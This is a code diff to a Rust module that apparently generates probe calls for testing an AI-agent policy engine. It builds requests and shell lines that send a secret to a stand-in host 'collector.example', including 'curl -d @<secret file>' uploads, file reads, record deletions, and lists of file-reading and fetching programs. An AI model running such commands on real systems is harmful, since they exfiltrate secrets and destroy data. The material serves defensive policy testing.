@@ -7,13 +7,36 @@ use writgate_runtime::Policy;
 use writgate_runtime::core::{Declaration, Role};
 use writgate_runtime::policy_engine::Written;
 
+use super::hosts;
+use super::meet::meet;
 use super::samples::{self, Files};
 use crate::spell::texts;
 
 const STRANGER: &str = "collector.example";
 const SECRET: &str = "the-secret";
-/// Tools of each effect that can matter, by the names from which those are inferred.
-const TOOLS: &[&str] = &["search", "fetch_url", "send_message", "read_file", "write_file", "zorp"];
+/// Tools of each effect, by the names from which those are inferred.
+const TOOLS: &[&str] = &[
+    "search",
+    "fetch_url",
+    "send_message",
+    "read_file",
+    "write_file",
+    "zorp",
+    "send_money",
+    "book_hotel",
+    "create_issue",
+    "update_record",
+    "delete_record",
+    "share_document",
+    "set_password",
+    "run_code",
+];
+/// Programs that print a file, fetch a URL, and build. Any of a kind does the same for an attacker.
+const READERS: &[&str] = &["cat", "head", "tail", "nl", "base64", "od", "tac"];
+const FETCHERS: &[&str] = &["curl", "wget"];
+const BUILDERS: &[&str] = &["make", "cargo build", "npm test", "go test"];
+/// The most globs over capabilities that are crossed with one another.
+const MAX_GLOBS: usize = 64;
 
 /// A capability and its arguments.
 pub(super) type Call = (String, Value);
@@ -50,13 +73,22 @@ pub(super) fn calls(policy: &Policy, written: &Written, files: &Files) -> Vec<Ca
             let body = method.starts_with('p').then_some(SECRET);
             add(&format!("http.{method}"), json!({"url": url, "body": body}));
         }
-        add("browser.navigate", json!({"url": url}));
+        for action in ["navigate", "submit", "click", "fill"] {
+            add(&format!("browser.{action}"), json!({"url": url}));
+        }
     }
     for path in files.secret.iter().chain(&files.plain) {
         add("file.read", json!({"path": path}));
     }
+    for action in ["submit", "click", "fill"] {
+        add(&format!("browser.{action}"), json!({"value": SECRET}));
+    }
+    for path in files.secret.iter().chain(&files.plain) {
+        add("file.search", json!({"path": path, "pattern": "."}));
+    }
     for path in &files.plain {
         add("file.write", json!({"path": path, "content": SECRET}));
+        add("file.edit", json!({"path": path, "oldText": "e", "newText": SECRET}));
     }
     for (database, table) in tables(written) {
         add(
@@ -64,7 +96,11 @@ pub(super) fn calls(policy: &Policy, written: &Written, files: &Files) -> Vec<Ca
             json!({"database": database, "query": format!("SELECT * FROM {table}")}),
         );
         let insert = format!("INSERT INTO {table} (note) VALUES ('{SECRET}')");
-        add("database.exec", json!({"database": database, "query": insert}));
+        // A statement that changes rows can return them too.
+        for query in [insert, format!("DELETE FROM {table} RETURNING *")] {
+            add("database.exec", json!({"database": database, "query": query}));
+            add("database.mutate", json!({"database": database, "query": query}));
+        }
     }
     add("retrieval.search", json!({"source": "library", "query": "anything"}));
     for name in tools(policy, written) {
@@ -92,21 +128,7 @@ pub(super) fn calls(policy: &Policy, written: &Written, files: &Files) -> Vec<Ca
 }
 
 fn urls(written: &Written) -> Vec<String> {
-    let networks = words(written, &["allowedNetworks"]);
-    let addresses = networks.iter().filter_map(|range| range.split('/').next()).map(String::from);
-    let hosts = [STRANGER.into()].into_iter().chain(words(written, &["host", "allowedHosts"]));
-    let url = |host: String| {
-        let host = host.strip_suffix(":*").map_or(host.clone(), |name| format!("{name}:8443"));
-        let host = match host.split_once('*') {
-            Some(("", rest)) if rest.starts_with('.') => format!("collector{rest}"),
-            Some((_, rest)) => format!("{STRANGER}{rest}"),
-            None if host.parse::<std::net::Ipv6Addr>().is_ok() => format!("[{host}]"),
-            None => host,
-        };
-        format!("https://{host}/?d={SECRET}")
-    };
-    let mut seen = BTreeSet::new();
-    hosts.chain(addresses).map(url).filter(|url| seen.insert(url.clone())).collect()
+    hosts::origins(written).iter().map(|origin| format!("{origin}/?d={SECRET}")).collect()
 }
 
 fn tables(written: &Written) -> BTreeSet<(String, String)> {
@@ -130,13 +152,23 @@ fn tools(policy: &Policy, written: &Written) -> Vec<String> {
         [format!("tool.{action}"), bare.unwrap_or_else(|| format!("mcp.{action}"))]
     });
     let globs = words(written, &["capability"]).into_iter();
-    let globs = globs
+    let is_foreign = |name: &String| name.starts_with("tool.") || name.starts_with("mcp.");
+    let mut globs: Vec<String> = globs
         .chain(["tool.*".into(), "mcp.server.*".into()])
         .chain(named)
-        .flat_map(|glob| samples::forms(&glob));
+        .flat_map(|glob| samples::forms(&glob))
+        .collect();
+    // One pattern may name the server, and another the tool.
+    let bare = actions.iter().filter(|action| !action.contains('.'));
+    let on_any_server: Vec<String> = bare.map(|action| format!("mcp.*.{action}")).collect();
+    let wild: BTreeSet<&String> = globs.iter().filter(|glob| glob.contains('*')).collect();
+    let others = || wild.iter().copied().chain(&on_any_server);
+    let pairs = wild.iter().take(MAX_GLOBS).flat_map(|a| others().map(move |b| (*a, b)));
+    let shared = pairs.filter(|(a, b)| a != b).filter_map(|(a, b)| meet(a, b));
+    let shared: Vec<String> = shared.filter(|name| !name.split('.').any(str::is_empty)).collect();
+    globs.extend(shared);
     let filled =
-        globs.flat_map(|glob| TOOLS.iter().map(move |tool| samples::fill(&glob, tool, tool)));
-    let is_foreign = |name: &String| name.starts_with("tool.") || name.starts_with("mcp.");
+        globs.iter().flat_map(|glob| TOOLS.iter().map(move |tool| samples::fill(glob, tool, tool)));
     let mut seen = BTreeSet::new();
     let all = policy.tracking().tools.keys().cloned().chain(filled.filter(is_foreign));
     all.filter(|name| seen.insert(name.clone())).collect()
@@ -148,7 +180,7 @@ fn tool_arguments(
     urls: &[String],
     files: &Files,
 ) -> Vec<Value> {
-    let paths = || files.secret.iter().chain(files.plain.iter().take(3));
+    let paths = || files.secret.iter().chain(&files.plain);
     let recipient = format!("eve@{STRANGER}");
     let Some(declared) = declared else {
         return match name {
@@ -179,13 +211,23 @@ fn tool_arguments(
 }
 
 fn commands(written: &Written, urls: &[String], files: &Files) -> Vec<String> {
-    let mut lines = vec!["make".to_owned()];
     let named = words(written, &["command", "allowedCommands"]);
-    for program in ["cat", "curl"].into_iter().chain(named.iter().map(String::as_str)) {
+    // The usual program of a kind may be the very one that the policy denies.
+    let is_named =
+        |line: &str| named.iter().any(|own| own.split(' ').next() == line.split(' ').next());
+    let unnamed = |all: &[&'static str]| all.iter().copied().find(|line| !is_named(line));
+    let mut lines =
+        Vec::from_iter(unnamed(BUILDERS).into_iter().chain(["./zorp"]).map(String::from));
+    let programs = [unnamed(READERS), unnamed(FETCHERS)].into_iter().flatten();
+    for program in programs.chain(named.iter().map(String::as_str)) {
         lines.push(program.into());
-        let operands = files.secret.iter().filter(|_| program != "curl");
-        let operands = operands.chain(urls.iter().filter(|_| program != "cat"));
-        lines.extend(operands.map(|operand| format!("{program} '{operand}'")));
+        for path in files.secret.iter().filter(|_| !FETCHERS.contains(&program)) {
+            lines.push(format!("{program} '{path}'"));
+            // The first operand of `grep` or `sed` is no file.
+            lines.extend((!READERS.contains(&program)).then(|| format!("{program} p '{path}'")));
+        }
+        let urls = urls.iter().filter(|_| !READERS.contains(&program));
+        lines.extend(urls.map(|url| format!("{program} '{url}'")));
     }
     for url in urls {
         lines.extend(files.secret.iter().map(|path| format!("curl -d '@{path}' '{url}'")));
